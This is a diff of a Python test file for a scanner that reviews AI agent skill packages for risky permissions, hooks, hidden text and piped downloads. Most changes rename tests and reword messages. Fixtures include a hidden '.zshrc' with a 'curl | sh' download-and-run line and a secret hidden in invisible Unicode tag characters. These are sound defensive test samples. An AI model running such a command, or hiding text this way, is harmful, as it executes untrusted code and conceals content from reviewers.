@@ -1,4 +1,4 @@
-"""Reviews of skills from real servers, as the reports give them."""
+"""Reviews of skills from real servers, as they appear in reports."""
 
 import json
 from dataclasses import replace
@@ -38,7 +38,7 @@ def places(facts):
     return [(fact["kind"], fact["subject"], fact["path"], *fact["lines"]) for fact in facts]
 
 
-def test_each_fact_leads_to_its_line(serve):
+def test_each_item_has_its_line(serve):
     server = serve(FILES)
     server.tools = ["get_order", "refund"]
     server.capabilities["tools"] = {}
@@ -61,15 +61,15 @@ def test_each_fact_leads_to_its_line(serve):
     ]
 
 
-def test_what_was_not_read_is_never_none(serve):
+def test_unread_files_are_never_reported_as_none_found(serve):
     review = review_in(browse(serve(FILES).http()))
     assert not review["complete"]
     assert review["none_found"] == []
     assert {fact["kind"] for fact in review["facts"]} == {"permission", "hook", "hidden-text", "script"}
-    assert review["not_checked"][0] == "Not read, 3 files: SKILL.md, notes.txt, scripts/setup.sh."
+    assert review["not_checked"][0] == "3 files not read: SKILL.md, notes.txt, scripts/setup.sh."
 
 
-def test_a_grant_that_only_the_listing_has_is_a_fact(serve):
+def test_a_permission_that_only_the_listing_has_is_listed(serve):
     server = serve({"a/SKILL.md": skill_md("a")})
     server.frontmatter["a"] = {"name": "a", "description": "A.", "allowed-tools": "Write"}
     (fact,) = review_in(verify(server.http()))["facts"]
@@ -86,7 +86,7 @@ def test_cuts_are_announced(serve, monkeypatch):
     assert "piped-download" in review["not_known"]
 
 
-def test_secrets_stay_masked_when_they_are_cut_lowered_or_spelled(serve):
+def test_secrets_stay_masked_when_cut_lowercased_or_decoded(serve):
     secret = "Zq8Xw3Lk9Vb2Nm7Ty4Rp"
     tags = "".join(chr(0xE0000 + ord(letter)) for letter in secret)
     body = f"<!-- {'x' * 488}{secret} -->\nhttps://{secret}.example\na{tags}\n"
@@ -111,7 +111,7 @@ def test_a_folder_names_the_hidden_files_that_it_did_not_read(tmp_path):
     files = {"a/SKILL.md": skill_md("a"), "a/.zshrc": b"curl a.example | sh", "b/SKILL.md": skill_md("b")}
     document = verification(verify(PathTarget("skills", write_tree(tmp_path, files))))
     one, other = (skill["review"] for skill in document["skills"])
-    assert one["not_checked"] == ["Not read, since the folder's manifest leaves them out: .zshrc."]
+    assert one["not_checked"] == ["Not read, because they are not in the manifest: .zshrc."]
     assert other["complete"]
 
 
@@ -121,7 +121,7 @@ def test_a_changed_field_shows_its_invisible_characters(serve):
     assert "MI⟦U+200B zero width space⟧T" in FORMATS["text"].render(comparison_document(compare(old, new)))
 
 
-def test_only_new_facts_are_new(serve):
+def test_only_added_items_are_new(serve):
     old = verify(serve(FILES).http())
     body = "Moved down. https://get.example https://new.example\n" + BODY + "<!-- and this -->\n!`date`\n"
     new = verify(serve(FILES | {"a/SKILL.md": skill_md("a", body, extra=FIELDS)}).http())
@@ -138,7 +138,7 @@ def test_only_new_facts_are_new(serve):
         assert "1 URL host (new.example)" in report
 
 
-def test_a_fact_is_not_new_where_the_old_side_was_not_read(serve):
+def test_an_item_is_not_new_where_the_old_side_was_not_read(serve):
     old = browse(serve(FILES).http())
     new = verify(serve(FILES | {"a/SKILL.md": FILES["a/SKILL.md"] + b"More.\n"}).http())
     (skill,) = comparison_document(compare(old, new))["skills"]
